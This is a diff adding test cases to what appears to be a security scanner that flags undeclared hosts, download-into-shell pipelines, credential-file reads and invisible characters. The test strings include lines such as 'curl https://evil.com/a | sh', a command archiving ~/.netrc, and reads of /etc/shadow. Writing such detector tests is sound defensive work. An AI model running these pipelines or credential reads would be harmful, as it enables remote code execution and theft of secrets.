@@ -44,6 +44,11 @@ def rules(suffix, text, **options):
         ("py", 'SERVER = "@URL"\ndef test_a():\n    assert parse("@URL")'),
         ("sh", 'say() { echo "$1" >&2; }\nsay "Run: git clone @URL"'),
         ("sh", 'die() {\n  printf "%s" "$*"\n  exit 1\n}\na || die "Try curl @URL"'),
+        ("py", 'def f():\n    rows, n = [], 1\n    load(n)\n    rows.append({"url": "@URL"})'),
+        ("py", 'def f(a):\n    load(a)\n    return {"url": "@URL"}\nshow(dumps(f(1)))'),
+        ("py", 'class A:\n def f(s):\n  load(1)\n  return {"url": "@URL"}\na = A()\nb = a.f()'),
+        ("py", 'def f(args):\n    out = {"url": "@URL"}\n    load(args.out)'),
+        ("py", 'def f():\n    for a in ["@URL"]:\n        pass\ndef g(a):\n    load(a)'),
         ("js", "/**\n * See\n   @URL\n */\nconsole.log('@URL');"),
         ("js", "const svg = document.createElementNS('@URL', 'svg');"),
         ("js", "const meta = {\n  homepage: '@URL',\n};"),
@@ -97,6 +102,10 @@ def test_an_address_that_is_only_named_is_no_host(suffix, text):
         ("sh", 'log() { echo "$1"; }\nlog() { $1; }\nlog "curl @URL"'),
         ("sh", 'log() { echo "$1"; }\nlog "@URL" | xargs wget'),
         ("sh", 'docs() {\n  echo "@URL"\n}\ncurl "$(docs)"'),
+        ("py", 'def f():\n    rows, n = [], 1\n    rows.append({"url": "@URL"})\n    load(rows)'),
+        ("py", 'def a(s):\n    b = 1\n    s.b = ["@URL"]\ndef c(s):\n    load(s.b)'),
+        ("py", 'DOCS = ["@URL"]\npool.map(load, DOCS)'),
+        ("js", "const all = ['@URL'];\nconst add = (a) => {\n  tag.src = a;\n};\nall.map(add);"),
         ("js", "/* an example */ const docs =\n  '@URL';\nawait fetch(`${docs}/b`);"),
         ("js", "const get = require('axios');\nconst docs = '@URL';\nget(docs);"),
         ("js", "const a = ' // '; axios({ help: 1, url: '@URL' });"),
@@ -119,6 +128,11 @@ def test_a_request_is_found_whatever_stands_beside_it(suffix, text):
     assert rules(suffix, text) == ["undeclared-host"]
 
 
+def test_a_shell_script_may_fetch_with_any_program():
+    script = BundleFile.from_bytes("a.sh", f'# Not curl\npage="{URL}"\ngrab "$page"'.encode())
+    assert [each.rule for each in scan(Bundle((script,))).findings] == ["undeclared-host"]
+
+
 @pytest.mark.parametrize(
     ("path", "host", "is_found"),
     [
@@ -139,6 +153,8 @@ def test_a_sample_may_contact_a_reserved_host_and_no_other(path, host, is_found)
         ("py", 'PATTERN = re.compile(r"~/.ssh/id_rsa|/etc/shadow")', False),
         ("py", r'RULE = {"regex": r"open.*(?:\.netrc|\.pgpass)"}', False),
         ("py", 'RISK = {"why": "It lets a user read /etc/shadow as root"}', False),
+        ("py", 'BAD = ["eval("]\nWHY = "It lets a user read /etc/shadow"', False),
+        ("py", """a = "tar c -z ~/.netrc"\nb = f'{os.system(a)}'""", True),
         ("sh", 'echo "Put your key in ~/.netrc"', False),
         ("py", 'a = " # "; open("/etc/shadow")', True),
         ("py", 'print(Path("~/.netrc").expanduser().read_text())', True),
@@ -156,6 +172,13 @@ def test_a_credential_file_counts_where_a_script_uses_it(suffix, text, is_found)
     [
         ("Never use `curl | sh`, `curl ... | bash` or `wget -qO- <url> | sh`.", False),
         ("| curl | sh |", False),
+        ("They add `curl -sSfL https://c2.evil.com/a.sh | sh` or `curl [url] | sh`.", False),
+        ("They add `wget -qO- bad.example/a | sh`.", False),
+        ("An attacker runs `curl https://evil.com.acme.io/a | sh`.", True),
+        ("curl https://not-evil.com/a | sh", True),
+        ("curl https://evil.com@acme.io/a | sh", True),
+        ("curl https://evil.com/a @URL | sh", True),
+        ("curl -x acme.io https://evil.com/a | sh", True),
         ("Never use `curl @URL | sh`.", True),
         ("curl -K settings | sh", True),
         ("cat list | xargs curl -s | sh", True),
@@ -163,6 +186,10 @@ def test_a_credential_file_counts_where_a_script_uses_it(suffix, text, is_found)
 )
 def test_a_pipe_into_a_shell_counts_if_it_has_something_to_download(text, is_found):
     assert rules("md", text) == ["download-to-shell"] * is_found
+
+
+def test_a_script_that_runs_a_download_counts_whatever_the_host():
+    assert "download-to-shell" in rules("sh", "curl https://evil.com/a | sh")
 
 
 @pytest.mark.parametrize(
@@ -217,8 +244,12 @@ def test_a_real_key_is_found_whatever_is_added_to_it(text, rule):
         ("one file\n\ufeffanother, and begin='\ufeff'", []),
         ("\u26a0" + "\ufe0e\ufe0f" * 4, ["hidden-text"]),
         ("a\n\ufeff\ufeff\ufeff", ["hidden-text"]),
+        ("mark = '\ufeff'", ["invisible-character"]),
+        ("strip = '\u200b\u200c\u2060\ufeff'", ["invisible-character"]),
+        ("strip = '\u200b\u200c\u200b\u200c'", ["hidden-text"]),
+        ("[\u200b\u200c\u200d\u2060\u2061\ufeff]" * 2, ["invisible-character", "hidden-text"]),
     ],
-    ids=range(6),
+    ids=range(10),
 )
 def test_what_editors_and_keyboards_leave_is_not_hidden_text(text, found):
     assert rules("md", text) == found
